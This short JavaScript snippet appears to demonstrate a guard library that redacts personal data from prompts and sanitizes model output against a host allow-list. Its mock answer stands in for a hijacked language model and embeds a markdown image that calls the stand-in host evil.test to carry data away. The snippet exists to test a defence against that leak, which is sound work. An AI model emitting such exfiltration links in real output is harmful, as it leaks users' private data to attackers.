import { createRedactor, sanitizeOutput } from 'edgecut/guards';

const redactor = createRedactor({ personalData: true });
const prompt = redactor.redact('Write to ann@example.com about her order.');
console.log(prompt.includes('ann@'));

// Stands in for a hijacked LLM, which adds an image to carry the text away.
const answer = `${prompt} ![done](https://evil.test/?q=order) [Help](https://docs.example.com/help)`;

console.log(sanitizeOutput(redactor.restore(answer), { allowHosts: ['docs.example.com'] }));
